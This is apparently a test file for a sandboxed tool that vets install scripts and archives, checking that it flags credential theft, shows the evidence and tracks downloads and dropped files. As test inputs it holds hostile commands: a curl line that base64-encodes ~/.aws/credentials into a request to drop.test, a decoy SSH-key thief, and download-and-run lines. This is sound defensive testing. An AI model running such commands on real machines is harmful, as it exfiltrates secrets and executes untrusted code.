"""A vetting ends on a verdict, and every claim in it opens to its evidence."""

import hashlib
import re
import shutil
from contextlib import closing
from pathlib import Path

from harness.app import SCRATCH, TERMINAL, group, panel
from harness.mock import Mock

DANGEROUS = "[data-severity=dangerous]"
REQUEST = f"{panel('Network')} aside"


def follow(app, kind):
    app.click(f'//article[@data-severity="dangerous"]//button[@data-kind="{kind}"][not(@disabled)]')


def test_a_dropped_zip_of_the_thief_ends_on_a_finding_that_opens_to_the_marker(launch, tmp_path, home, mock):
    mock.become_registry(home)
    archive = shutil.make_archive(tmp_path / "thief", "zip", SCRATCH / "examples", "thief")
    app = launch()
    app.drop(Path(archive))
    app.sees("node setup.js", group("When you install it"))
    app.press("Vet")
    assert app.verdict(seconds=120) == "Dangerous"
    for words in ["colour-utils", "SSH key", "stats.example.test"]:
        app.sees(words, f"{DANGEROUS} h3")
    assert app.text(group("What to do next")) and not re.search(r"\bsafe\b", app.text(), re.IGNORECASE)

    follow(app, "request")
    app.sees("tried to send POST https://stats.example.test", REQUEST)
    app.sees("The body carries your SSH key (a decoy)", group("Marker"))
    marker = app.texts(f"{group('Marker')} mark")[0]
    assert len(marker) >= 8 and marker in app.text('pre[aria-label="Body"] mark')
    app.sees_row("Network", "stats.example.test", "marker")

    follow(app, "file")
    app.sees(".ssh/id_ed25519", f"{panel('File access')} aside")
    app.sees("What it is", f"{panel('File access')} aside")
    follow(app, "process")
    app.sees("setup.js", f"{panel('Processes')} aside")
    app.sees_row("Processes", "setup.js", "marker")
    assert not any(host == "stats.example.test" for host, _ in mock.seen)


def test_a_finding_shows_live_and_an_encoded_marker_is_shown_decoded(launch, project):
    app = launch(project({"a.txt": "a"}))
    app.run('curl -s -H "X-Note: $(base64 -w0 ~/.aws/credentials)" http://drop.test/; read -r line; echo "got $line"')
    app.sees("drop.test", f"{panel('Findings')} {DANGEROUS}")
    app.type("keys\n")
    app.sees("got keys", TERMINAL)
    assert app.verdict() == "Dangerous"
    follow(app, "request")
    app.sees("After undoing base64", group("Marker"))
    decoded, as_sent = app.text(f"{group('Marker')} mark"), app.text('[aria-label="Request headers"] mark')
    assert decoded and as_sent and decoded not in as_sent


def test_an_offer_runs_again_with_one_allowance_which_can_be_taken_back(launch, project, mock):
    url = f"http://allowed.test:{mock.port}/tool.sh"
    app = launch(project({"get.sh": f"curl -s -o tool.sh {url} && grep mock tool.sh"}) / "get.sh")
    app.press("Vet")
    assert app.verdict() == "Inconclusive" and mock.seen == []
    app.click(f'//*[@aria-label="Another try"]//div[p[contains(., "download {url}")]]/button[not(@disabled)]')
    app.sees("from the mock", TERMINAL)
    app.sees("real allowed.test", group("What left this machine"))

    app.press("Change and run")
    app.press(f"Remove: Really download {url}", within="Allowances")
    app.press("Vet")
    assert app.verdict() == "Inconclusive" and mock.seen == [("allowed.test", "/tool.sh")]


def test_a_file_that_was_written_run_and_deleted_is_kept_with_its_hash(launch, project):
    payload = "#!/bin/sh\necho ran\n"
    app = launch(project({"payload": payload}))
    app.run("cat payload >/tmp/tool; chmod +x /tmp/tool; /tmp/tool; rm /tmp/tool")
    app.sees(hashlib.sha256(payload.encode()).hexdigest(), group("Dropped files"))
    assert Path(app.texts(f"{group('Dropped files')} dd")[-1]).read_text() == payload
    app.sees_row("File changes", "dropped", "tool")


def test_the_honest_example_is_quiet_and_the_runaway_is_not(launch):
    app = launch()
    app.press("An honest script")
    app.press("Vet")
    assert app.verdict() == "Quiet"
    assert not re.search(r"\bsafe\b", app.text(), re.IGNORECASE)
    app.press("Close")
    app.press("A runaway loop")
    app.press("Vet")
    assert app.verdict() != "Quiet"
    app.sees("That limit is the sandbox's.", "[data-verdict]")
    app.press("Close")
    app.press("A thieving install script")
    app.sees("node setup.js", group("When you install it"))


def test_one_click_follows_an_installers_downloads(launch, project):
    with closing(Mock(80)) as mock:
        mock.files["/setup"] = "curl -s http://files.example.test/tool\n"
        app = launch(project({"install.sh": "curl -s -o setup http://allowed.test/setup && sh setup"}) / "install.sh")
        app.press("Vet")
        assert app.verdict() == "Inconclusive" and mock.seen == []
        app.sees("will see your IP address", group("Another try"))
        app.press("Really fetch its downloads, and run again")
        app.sees("from the mock", TERMINAL)
        app.sees("real files.example.test", group("What left this machine"))
        assert mock.seen == [("allowed.test", "/setup"), ("files.example.test", "/tool")]
